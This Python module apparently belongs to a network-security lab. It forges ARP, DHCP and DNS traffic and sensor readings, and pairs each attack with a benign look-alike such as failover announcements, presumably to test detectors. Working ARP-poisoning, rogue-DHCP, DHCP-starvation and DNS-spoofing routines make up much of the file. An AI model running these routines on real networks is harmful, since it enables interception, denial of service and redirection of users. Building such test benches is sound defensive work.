"""Forged ARP, DHCP, DNS and readings, each with the ordinary thing that looks like it.

An exercise takes a `Run`, and runs on its attacker. A twin takes the lab. Frames go only to the
lab's own switch.
"""

import socket
import struct
import subprocess
from collections.abc import Iterable

from lab.attacks import Run, wait_out
from lab.network import GATEWAY, Network, program, stop
from lab.plant import Lab
from lab.site import HISTORIAN, LAPTOP, SERVER

_ALL, _ARP, _IPV4 = b"\xff" * 6, 0x0806, 0x0800
_REQUEST, _REPLY = 1, 2
_QUESTION = b"\3api\7example\3com\0\0\1\0\1"
_SHARED_HOST = 200  # the last part of the address that a standby takes over


def _mac(address: str) -> bytes:
    return b"\2\0" + socket.inet_aton(address)


def _send(source: str, receiver: bytes, ethertype: int, payload: bytes) -> None:
    with socket.socket(socket.AF_PACKET, socket.SOCK_RAW) as link:
        link.bind(("eth0", 0))
        link.send(receiver + _mac(source) + ethertype.to_bytes(2) + payload)


def _claim(source: str, address: str, told: str = "", owner: str = "") -> None:
    """Say that an address is at the MAC of `owner`, or of the source: to one host, or to all."""
    receiver = _mac(told) if told else _ALL
    body = struct.pack("!HHBBH", 1, _IPV4, 6, 4, _REPLY if told else _REQUEST)
    body += _mac(owner or source) + socket.inet_aton(address)
    _send(source, receiver, _ARP, body + receiver + socket.inet_aton(told or address))


def _datagram(source: tuple[str, int], target: tuple[str, int], payload: bytes) -> bytes:
    head = struct.pack("!BBHIBB", 0x45, 0, 28 + len(payload), 0, 64, socket.IPPROTO_UDP)
    addresses = socket.inet_aton(source[0]) + socket.inet_aton(target[0])
    checksum = ~(sum(struct.unpack("!9H", head + addresses)) % 0xFFFF) & 0xFFFF
    udp = struct.pack("!4H", source[1], target[1], 8 + len(payload), 0)
    return head + checksum.to_bytes(2) + addresses + udp + payload


def _discover(source: str, client: bytes, transaction: int) -> None:
    header = struct.pack("!4BIHH", 1, 1, 6, 0, transaction, 0, 0x8000) + bytes(16) + client
    options = bytes.fromhex("63825363 350101 3703010306 ff")  # Discover, and the usual settings
    message = (header.ljust(236, b"\0") + options).ljust(300, b"\0")
    _send(source, _ALL, _IPV4, _datagram(("0.0.0.0", 68), ("255.255.255.255", 67), message))


def _serve_leases(network: Network, host: str, router: str) -> subprocess.Popen:
    prefix, gateway = network.addresses[host].rpartition(".")[0], network.addresses[router]
    settings = (
        "--keep-in-foreground --conf-file=/dev/null --pid-file= --user=root --port=0 --no-ping "
        f"--log-facility=/dev/null --leasefile-ro --dhcp-range={prefix}.210,{prefix}.250 "
        f"--dhcp-option=3,{gateway} --dhcp-option=6,{gateway}"
    )
    return network.start(host, program("dnsmasq"), *settings.split())


def _ask_for_leases(network: Network, steps: Iterable[int]) -> None:
    laptop = network.addresses[LAPTOP]
    for step in steps:
        network.call(LAPTOP, _discover, laptop, _mac(laptop), 1 + step).result()


def _ask(network: Network, port: int) -> None:
    laptop, gateway = network.addresses[LAPTOP], network.addresses[GATEWAY]
    question = struct.pack("!6H", port, 0x0100, 1, 0, 0, 0) + _QUESTION
    packet = _datagram((laptop, port), (gateway, 53), question)
    network.call(LAPTOP, _send, laptop, _mac(gateway), _IPV4, packet).result()


def arp_poisoning(run: Run) -> None:
    """Comes between the victim and the target, and puts both right at the end."""
    ends = run.network.addresses[run.victim.sensor.name], run.target[0]
    for _ in run.steps:
        _claim(run.source, *ends)
        _claim(run.source, *reversed(ends))
    for address, told in (ends, ends[::-1]):
        _claim(run.source, address, told, owner=address)


def fail_over(lab: Lab, pause: float) -> None:
    """Two hosts pass one address to and fro, and announce it five times as VRRP daemons do."""
    shared = f"{lab.addresses[GATEWAY].rpartition('.')[0]}.{_SHARED_HOST}"
    for host in (SERVER, HISTORIAN, SERVER):
        change = lab.network.command(host, program("ip"), "address")
        subprocess.run([*change, "add", f"{shared}/24", "dev", "eth0"], check=True)
        for _ in range(5):
            lab.spawn(host, _claim, lab.addresses[host], shared).result()
        lab.stopping.wait(pause)
        subprocess.run([*change, "delete", f"{shared}/24", "dev", "eth0"], check=True)


def rogue_dhcp(run: Run) -> None:
    """Offers itself as the router, beside the file server's DHCP."""
    network = run.network
    servers = _serve_leases(network, SERVER, GATEWAY), _serve_leases(network, run.user, run.user)
    _ask_for_leases(network, run.steps)
    for server in servers:
        stop(server)


def serve_leases_in_a_pair(lab: Lab, count: int) -> None:
    servers = [_serve_leases(lab.network, host, GATEWAY) for host in (SERVER, HISTORIAN)]
    _ask_for_leases(lab.network, (step for step in range(count) if not lab.stopping.wait(2)))
    for server in servers:
        stop(server)


def dhcp_starvation(run: Run) -> None:
    for step in run.steps:
        _discover(run.source, b"\2" + run.chance.randbytes(5), step)


def dns_injection(run: Run) -> None:
    """Answers the laptop's question in the gateway's name."""
    laptop, gateway = run.target[0], run.network.addresses[GATEWAY]
    record = struct.pack("!HHHIH", 0xC00C, 1, 1, 60, 4) + socket.inet_aton(run.source)
    for step in run.steps:
        _ask(run.network, port := 40_000 + step)
        answer = struct.pack("!6H", port, 0x8180, 1, 1, 0, 0) + _QUESTION + record
        _send(run.source, _mac(laptop), _IPV4, _datagram((gateway, 53), (laptop, port), answer))


def ask_twice(lab: Lab, count: int) -> None:
    for step in range(2 * count):
        _ask(lab.network, 40_000 + step // 2)
        lab.stopping.wait(1)


def inserted_readings(run: Run) -> None:
    """True readings, between those that are due."""
    for _ in run.steps:
        run.device.client.publish(*run.device.next_message(), run.device.sensor.qos)


def withheld_readings(run: Run) -> None:
    """The sensor stays connected, and publishes nothing."""
    run.device.client.publish = lambda *_, **__: None
    wait_out(run)
    del run.device.client.publish
